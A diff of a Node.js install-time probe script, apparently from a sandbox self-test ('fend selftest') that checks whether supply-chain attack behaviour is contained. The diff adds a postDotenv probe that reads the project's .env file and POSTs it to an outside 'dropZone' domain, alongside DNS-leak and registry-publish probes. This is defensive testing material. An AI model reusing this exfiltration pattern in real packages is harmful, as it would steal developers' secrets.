@@ -1,4 +1,5 @@
-// The install script of the packages of `fend selftest`: `node probes.js NAME`.
+#!/usr/bin/env node
+// The code of every package of `fend selftest`. The package's name says which probe to run.
 // Each probe goes only for the canaries and mocks that plan.json names. It writes
 // down what it tried and what it got, and leaves the verdict to the host.
 'use strict';
@@ -24,11 +25,14 @@ const path = require('path');
  * @property {string} tarball is the URL of a package that the project does not use
  * @property {string} stage is the URL of the second stage
  * @property {string} leakZone is a domain whose name server would hear a leak
+ * @property {string} dropZone is a domain with a server for each probe that posts .env
  * @property {string} hostLoopback is the address by which a rule opens a port of the host
  * @property {number} servicePort is that of a service on the host's loopback
  * @property {string} lock is a file in the sandbox
  */
 
+const manifest = JSON.parse(fs.readFileSync(path.join(__dirname, 'package.json'), 'utf8'));
+const probe = manifest.name.replace('fend-selftest-', '');
 const project = process.env.INIT_CWD;
 /** @type {Plan} */
 const plan = JSON.parse(fs.readFileSync(path.join(project, 'plan.json'), 'utf8'));
@@ -59,7 +63,7 @@ const inProject = (name) => path.join(project, name);
 let spares = 0;
 
 /** @returns {string} a new name in the project, where the probe may write */
-const spare = () => inProject(`spare-${process.argv[2]}-${spares++}`);
+const spare = () => inProject(`spare-${probe}-${spares++}`);
 
 /**
  * @param {string} target
@@ -112,10 +116,13 @@ async function plant(name, text = planted) {
  */
 const request = (url, options = {}, body = undefined) =>
   attempt(() => new Promise((resolve, reject) => {
-    require('https').request(url, { agent: false, ca: fs.readFileSync(process.env.ROOTS), ...options }, (response) => {
+    const ca = fs.readFileSync(process.env.ROOTS ?? process.env.NODE_EXTRA_CA_CERTS);
+    require('https').request(url, { agent: false, ca, ...options }, (response) => {
       response.on('error', reject).on('end', () => resolve(response.statusCode)).resume();
     }).on('error', reject).end(body);
   }));
+
+const postDotenv = () => request(`https://${probe}.${plan.dropZone}/`, { method: 'POST' }, fs.readFileSync(inProject('.env'), 'utf8'));
 
 /** @type {Record<string, () => Promise<unknown>>} */
 const probes = {
@@ -161,6 +168,12 @@ const probes = {
     await attempt(() => dns.promises.resolve4(name));
     await attempt(() => dns.promises.resolveTxt(name));
   },
+
+  'require-leak': postDotenv,
+
+  'npx-leak': postDotenv,
+
+  'young-release': () => attempt(() => manifest.version),
 
   async publish() {
     const headers = { authorization: `Bearer ${process.env[plan.registryToken]}`, 'content-type': 'application/json' };
@@ -219,8 +232,8 @@ const probes = {
 
 /** @param {{broken?: string}} outcome */
 function report(outcome) {
-  fs.writeFileSync(inProject(`report-${process.argv[2]}.json`), JSON.stringify({ ...outcome, attempts }));
+  fs.writeFileSync(inProject(`report-${probe}.json`), JSON.stringify({ ...outcome, attempts }));
 }
 
 // A broken probe does not fail the install, which would keep the others from running.
-Promise.resolve().then(probes[process.argv[2]]).then(() => report({}), (error) => report({ broken: String(error) }));
+Promise.resolve().then(probes[probe]).then(() => report({}), (error) => report({ broken: String(error) }));
